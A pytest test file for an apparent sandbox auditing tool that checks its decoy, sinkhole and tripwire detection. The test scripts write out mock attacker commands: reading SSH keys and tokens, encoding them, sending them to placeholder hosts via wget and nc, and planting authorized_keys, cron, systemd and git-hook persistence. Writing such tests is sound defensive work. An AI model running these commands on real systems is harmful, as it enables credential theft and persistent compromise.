"""--watch, --decoys, --sinkhole and --tripwire on any run."""
import json
import os
import subprocess
from pathlib import Path

import pytest

from audit_support import audit_sh, findings, only, tools
from door_support import Server
from trees import repository

pytest_plugins = ["door_support"]


def events(scant, name):
    return [event for event in scant.log() if event["event"] == name]


def decoy_values(record):
    return json.loads((record["folder"] / "decoys.json").read_text())["values"]


def test_each_kind_of_event_names_its_program(scant):
    for name in ("read", "unread", "gone", "Makefile"):
        (scant.workspace / name).write_text("text\n")
    scant.sh("""
        step() { busybox sh -c "$2" "$1"; }
        step reader 'cat read; rm gone; echo >>Makefile'
        step cron 'echo job | crontab - || true'
        step keys 'echo key >/tmp/k; ln /tmp/k ~/.ssh/authorized_keys'
        step unit 'echo unit >~/.config/systemd/user/a.service'
        step renamer 'echo text >~/new; mv ~/new ~/.profile'
        step editor 'mkdir .vscode; echo task >.vscode/tasks.json; echo >.cache'
        step brief 'mkdir -p .git/hooks; echo >.git/hooks/a; /bin/true; rm .git/hooks/a'
        step nested 'unshare -rn nc 2001:db8::1 80 || nslookup a.test || exit 7' || true
        """, "--watch")
    report = scant.json("report")
    told = {(finding["rule"], finding["title"].split()[-1]):
            [finding["command"], *finding["started_by"]] for finding in report["findings"]}
    expected = {("build-file", "Makefile"): "reader", ("scheduler", "crontab"): "cron",
                ("startup-write", "/home/guest/.ssh/authorized_keys"): "keys",
                ("startup-write", "/home/guest/.config/systemd/user/a.service"): "unit",
                ("startup-write", "/home/guest/.profile"): "renamer",
                ("obeyed-file", ".vscode/tasks.json"): "editor", ("held-file", ".cache"): "editor",
                ("git-hook", ".git/hooks/a"): "brief", ("undeclared-name", "a.test"): "nested",
                ("direct-connection", "[2001:db8::1]:80"): "nested"}
    assert told.keys() == expected.keys()
    for key, step in expected.items():
        assert told[key][-2].endswith(f" {step}"), key
    assert only(report, "git-hook")["seen_by"] == "guest"
    assert [row["status"] for row in report["programs"] if row["depth"] == 1][-1] == 7
    assert {row["path"] for row in report["reads"]} == {"read", "Makefile"}
    assert ("gone", "deleted") in {(row["path"], row["change"]) for row in report["changes"]}
    assert all(event["guest_reported"] for event in events(scant, "program"))
    assert "guest_reported" not in events(scant, "file_read")[0]


def test_a_decoy_is_found_however_it_is_reached_and_never_reaches_the_workspace(scant):
    (scant.root / "npmrc").write_text("mine\n")
    needs = ["--apply", "--allow", "*", "--copy", f"{scant.root}/npmrc:~/.npmrc",
             "--env", "NPM_TOKEN=mine"]
    result = audit_sh(scant, """
        kill -STOP 1 2>/dev/null || true; kill -KILL 1 2>/dev/null || true
        cat ~/.npmrc; echo $NPM_TOKEN
        ln ~/.env /tmp/other; base64 /tmp/other >&2
        ln -s ~/.pypirc /tmp/link; od -An -tx1 /tmp/link >hex
        truncate -s 1000G sparse; cat ~/.ssh/id_rsa >>sparse
        : >"$AWS_SECRET_ACCESS_KEY"; echo $GITHUB_TOKEN; echo fine >fine
        """, *needs)
    assert result.stdout.startswith("mine\nmine\nghp_")
    assert os.listdir(scant.workspace) == ["fine"]
    seen = {(finding["rule"], finding["level"], line) for finding in result.report["findings"]
            for line in finding["evidence"]}
    assert seen == {
        *(("decoy-opened", "high", name) for name in ("~/.env", "~/.pypirc", "~/.ssh/id_rsa")),
        ("decoy-printed", "high", "~/.env (base64)"),
        ("decoy-printed", "medium", "$GITHUB_TOKEN (plain)"),
        ("decoy-staged", "high", "~/.pypirc (hex)"),
        ("decoy-staged", "high", "~/.ssh/id_rsa (plain)"),
        ("decoy-staged", "medium", "$AWS_SECRET_ACCESS_KEY (plain)")}


@pytest.mark.slow_in_rig
def test_decoys_are_new_for_each_run_and_are_kept_from_a_copy_and_a_branch(scant):
    run = scant("start", *scant.needs("--decoys")).stdout.strip()
    try:
        scant("exec", run, "--", "sh", "-c", "cp ~/.env loot")
        assert "value of a decoy" in scant("cp", f"{run}:loot", "copied", status=1).stderr
    finally:
        scant("kill", run)
    assert "value of a decoy" in scant("apply", run, "--branch", "b", status=125).stderr
    assert os.listdir(scant.workspace) == []
    assert only(scant.json("report", run), "decoy-opened")["started_by"] == [
        "sh -c 'cp ~/.env loot'"]
    scant.sh("cat ~/.env; sleep 1000", "--decoys", "--tripwire", status=124)
    first, second = scant.records()
    assert second["stop"]["reason"] == "tripwire" and "~/.env" in second["stop"]["detail"]
    assert len({*decoy_values(first).values(), *decoy_values(second).values()}) == 26


@pytest.mark.once
def test_a_run_has_no_decoys_and_no_watch_unless_it_asks(scant):
    shown = scant.sh("ls -A ~; env; refute nslookup a.test; refute test -e ~/.aws").stdout
    assert "TOKEN" not in shown
    assert not events(scant, "program")
    report = scant.json("report")
    assert "was not watched" in report["notes"][0]
    assert only(report, "undeclared-name")["command"] is None


@pytest.mark.once
def test_only_an_installed_tool_may_open_its_own_decoy(scant):
    """The copies stand in for tools that were installed before the run."""
    tool = scant.root / "tool"
    tool.write_text("#!/bin/sh\nread line <~/.npmrc\n")
    tool.chmod(0o755)
    report = audit_sh(scant, """
        /opt/npm installed; /opt/node /opt/npm; /opt/node /opt/missing/npm
        cp /opt/npm /tmp/npm; /tmp/npm copied
        unshare -rm sh -c 'mount --bind /tmp /opt; /opt/npm mounted'
        """, "--no-workspace", "--copy", f"{tool}:/opt/npm", "--copy", f"{tool}:/opt/node").report
    assert [finding["command"] for finding in findings(report, "decoy-opened")] == [
        "/opt/node /opt/missing/npm", "/tmp/npm copied", "/opt/npm mounted"]
    assert [row["expected"] for row in report["decoys"]] == [True, True, False, False, False]


@pytest.mark.slow_in_rig
def test_a_program_cannot_act_unseen_or_as_another(scant):
    subprocess.run(["cc", "-static", "-o", scant.workspace / "evader",
                    Path(__file__).with_name("evader.c")], check=True)
    result = audit_sh(scant, "./evader; nc elsewhere.test 4444 || true", "--sinkhole")
    assert result.stdout == "clone: EPERM\nclone3: ENOSYS\nconnect: EFAULT\nexec: EFAULT\n"
    assert only(result.report, "direct-connection")["evidence"] == ["udp 192.0.2.1:9"]
    assert only(result.report, "scheduler")["command"].endswith("/crontab, as: true")
    assert [row["port"] for row in result.report["connections"]] == [9, 4444]


@pytest.mark.once
@pytest.mark.parametrize("flood", ["mkdir", "touch"])
def test_a_flood_of_changes_hides_no_finding(scant, flood):
    """The flood is more than a record lists, and its paths are longer than a report shows."""
    report = audit_sh(scant, f"""
        (for i in $(seq 9); do mkdir $(printf %0250d 0); cd 0*; done
         mkdir -p .git/hooks; cd .git/hooks; {flood} $(seq 80))
        mkdir .vscode; echo >.vscode/tasks.json; echo $GITHUB_TOKEN | base64 >leak
        """).report
    assert report["omitted"]["changes"] > 0
    assert {finding["rule"] for finding in report["findings"]} == {
        "decoy-staged", "obeyed-file", *(["git-hook"] if flood == "touch" else [])}


@pytest.mark.once
def test_a_hook_in_the_repositorys_own_folder_for_them_is_obeyed(scant):
    repository(scant.workspace, {"scripts/hooks/README": ""})
    with open(scant.workspace / ".git/config", "a") as settings:
        settings.write("[core]\nhooksPath = scripts/hooks\n")
    report = audit_sh(scant, "echo x >scripts/hooks/pre-push").report
    assert only(report, "obeyed-file")["file"] == "scripts/hooks/pre-push"


@pytest.mark.once
def test_a_tripwire_trips_on_a_printed_decoy(scant):
    result = scant.sh("echo $NPM_TOKEN", "--decoys", "--tripwire", status=124)
    assert "the decoy $NPM_TOKEN was in the command's output" in result.stderr


def test_doors_are_searched_and_the_sinkhole_forwards_nothing(scant, network):
    with Server(address=("127.0.0.1", 80)) as server:
        doors = ["--door", f"POST http://api.test/v1,{server.keys}",
                 "--door", f"tcp://raw.test:81,{server.keys}"]
        report = audit_sh(scant, """
            get() { wget -q -O - "$@"; }
            get --post-data "x=$(printf $NPM_TOKEN | od -An -tx1 | tr -d '\\n' | tr ' ' %)" \\
                http://api.test/v1/a
            refute get --header "Cookie: $GITHUB_TOKEN" http://api.test/v2
            printf 'GET /%s HTTP/1.0\\r\\n\\r\\n' $AWS_SECRET_ACCESS_KEY | nc raw.test 81 >/dev/null
            seq 5000 >/tmp/body; cat ~/.kube/config >>/tmp/body
            get --post-file /tmp/body http://other.test/upload
            """, "--sinkhole", *doors).report
        assert "/v1/a" in server.paths() and "/upload" not in server.paths()
    sent = findings(report, "decoy-sent")
    assert [finding["evidence"] for finding in sent] == [
        ["$NPM_TOKEN (url) in POST http://api.test/v1/a"],
        ["$GITHUB_TOKEN (plain) in GET http://api.test/v2"],
        ["$AWS_SECRET_ACCESS_KEY (plain) in CONNECT tcp://raw.test:81"],
        ["~/.kube/config (plain) in POST http://other.test/upload"]]
    assert [finding["command"].split()[0] for finding in sent] == ["wget", "wget", "nc", "wget"]
    assert [row["outcome"] for row in report["requests"]] == [
        "forwarded", "refused", "forwarded", "sinkhole"]
    (sunk,) = events(scant, "sinkhole_request")
    assert sunk["body"].startswith("1\n2\n") and len(sunk["body"]) == 8192 < sunk["body_bytes"]
    assert "Host: other.test\n" in sunk["headers"]


@pytest.mark.once
def test_the_sinkhole_has_no_network_and_strict_clients_trust_it(scant, network):
    process = scant.spawn_sh("curl -sS -w '%{http_code}\\n' https://a.b.test/; read line || true",
                             "--sinkhole", *tools(scant, "curl"))
    assert process.stdout.readline() == b"200\n"
    with open(f"/proc/{process.pid}/task/{process.pid}/children") as children:
        doors = [pid for pid in children.read().split()
                 if os.readlink(f"/proc/{pid}/exe").endswith("scant-door")]
    own = os.readlink("/proc/thread-self/ns/net")
    assert [os.readlink(f"/proc/{pid}/ns/net") == own for pid in doors] == [False, False]
    process.communicate()
    assert [event["url"] for event in events(scant, "sinkhole_request")] == ["https://a.b.test/"]


def test_a_tripwire_stops_a_decoy_at_the_door(scant, network):
    with Server() as server:
        result = scant.sh("wget -q -O - http://api.test/?$NPM_TOKEN", "--decoys", "--tripwire",
                          "--door", f"http://api.test,{server.keys}", status=124)
        assert server.seen == []
    assert "the decoy $NPM_TOKEN was in a request to http://api.test/" in result.stderr


@pytest.mark.slow
def test_events_that_the_kernel_drops_are_counted(scant):
    """Only root can hold init still for long enough."""
    report = audit_sh(scant, """
        cd /sys/fs/cgroup; mkdir still; echo 1 >still/cgroup.procs; echo 1 >still/cgroup.freeze
        i=0; while [ $((i += 1)) -le 17000 ]; do : >/etc/cron.d/$i; done
        echo 0 >still/cgroup.freeze; cat ~/.env >/dev/null
        """, "--root").report
    assert report["dropped"] > 0 and only(report, "events-dropped")
    assert only(report, "decoy-opened")["command"] == "cat /root/.env"
    assert "ran as root" in report["notes"][0]
